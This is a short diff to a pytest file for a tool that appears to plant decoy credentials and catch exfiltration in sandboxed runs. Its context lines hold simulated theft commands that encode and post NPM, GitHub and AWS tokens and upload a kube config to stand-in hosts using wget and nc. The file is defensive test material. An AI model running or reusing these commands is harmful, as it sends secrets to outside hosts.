@@ -100,7 +100,7 @@ def test_decoys_are_new_for_each_run_and_are_kept_from_a_copy_and_a_branch(scant
 
 @pytest.mark.once
 def test_a_run_has_no_decoys_and_no_watch_unless_it_asks(scant):
-    assert "TOKEN" not in scant.sh("ls -A ~; env; ! nslookup a.test; ! test -e ~/.aws").stdout
+    assert "TOKEN" not in scant.sh("ls -A ~; env; refute nslookup a.test; refute test -e ~/.aws").stdout
     assert not events(scant, "program")
     report = scant.json("report")
     assert "was not watched" in report["notes"][0]
@@ -171,7 +171,7 @@ def test_doors_are_searched_and_the_sinkhole_forwards_nothing(scant, network):
             get() { wget -q -O - "$@"; }
             get --post-data "x=$(printf $NPM_TOKEN | od -An -tx1 | tr -d '\\n' | tr ' ' %)" \\
                 http://api.test/v1/a
-            ! get --header "Cookie: $GITHUB_TOKEN" http://api.test/v2
+            refute get --header "Cookie: $GITHUB_TOKEN" http://api.test/v2
             printf 'GET /%s HTTP/1.0\\r\\n\\r\\n' $AWS_SECRET_ACCESS_KEY | nc raw.test 81 >/dev/null
             seq 5000 >/tmp/body; cat ~/.kube/config >>/tmp/body
             get --post-file /tmp/body http://other.test/upload
